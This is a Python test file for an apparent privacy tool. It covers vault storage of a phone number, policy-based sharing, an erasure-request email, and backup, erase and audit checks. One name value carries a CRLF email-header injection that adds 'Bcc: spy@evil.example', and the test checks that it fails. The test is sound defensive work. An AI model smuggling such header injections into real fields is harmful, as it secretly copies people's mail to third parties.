from tests.mailbox import smtp_server
from tests.processes import tool

PHONE = "+1 415 555 0142"


def test_from_a_real_call_to_a_letter_then_erasing_and_a_restore(owner):
    shop = owner.recorder("shop", tool("get_quote", ["phone"]), name="Shop\r\nBcc: spy@evil.example")
    with smtp_server() as box:
        owner.policy(
            shop, rules=[{"data": "contact.phone", "to": "shop", "effect": "allow"}], smtp=box.settings()
        )
        owner.run("vault", "add", "phone", "--type", "contact.phone", stdin=PHONE)
        with owner.connect() as client:
            client.call("shop_get_quote", phone="{{vault:phone}}")
        assert shop.received == [{"phone": PHONE}]
        assert "phone number (phone)  exact" in owner.run("receipt").stdout
        assert "knows exactly" in owner.run("footprint", "shop").stdout
        sending = ("forget", "shop", "--send", "--to", "dpo@shop.example")
        assert "still a draft" in owner.run(*sending, status=2).stderr and not box.mails
        assert owner.json(*sending, "--yes")["status"] == "sent"
    assert [envelope.rcpt_tos for envelope in box.envelopes] == [["dpo@shop.example"]]
    owner.run("backup", "kept.zip")
    assert owner.json("erase", "--item", "phone", "--yes")["saved_items"] == 1
    owner.run("restore", "kept.zip", "--yes")
    assert len(owner.json("audit", "verify")["breaks"]) == 1
